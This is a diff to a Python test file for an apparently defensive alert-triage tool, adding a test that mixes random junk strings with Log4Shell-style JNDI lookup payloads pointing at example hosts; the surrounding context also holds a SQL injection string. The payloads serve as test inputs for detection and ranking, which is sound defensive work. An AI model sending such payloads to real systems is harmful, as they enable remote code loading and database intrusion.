@@ -1,6 +1,9 @@
 import base64
 import json
 import random
+import string
+
+import pytest
 
 from selid.alerts.alert import alert_id
 from selid.log.topics import Topic
@@ -117,3 +120,19 @@ def test_secrets_are_masked_in_requests_and_attacks_in_their_place_are_not(desk)
     (request,) = published(desk, Topic.LABEL_REQUESTS)
     assert "hunter2" not in json.dumps(request)
     assert "' OR 1=1 --" in request["payload"]
+
+
+def junk(count):
+    rng, signs = random.Random(0), string.ascii_letters + string.digits + string.punctuation
+    return [native("".join(rng.choices(signs, k=rng.randrange(10, 200))), "junk") for _ in range(count)]
+
+
+@pytest.mark.parametrize("count", [300, 6000])
+def test_a_new_group_is_asked_about_first_and_random_text_is_no_group(trained, count):
+    hosts = ["north", "south", "east", "west", "hill", "dale"]
+    lookups = [native(f"${{jndi:ldap://{host}.example/{host[::-1]}}}", "lookup") for host in hosts]
+    trained.take_in(junk(count) + lookups)
+    requests = trained.select(25)
+    assert requests[0].alert_id in set(map(alert_id, lookups))
+    assert requests[0].reason == "novel" and "5 more like it" in requests[0].why
+    assert sum("more like it" in request.why for request in requests if request.rule_id == "junk") == 0
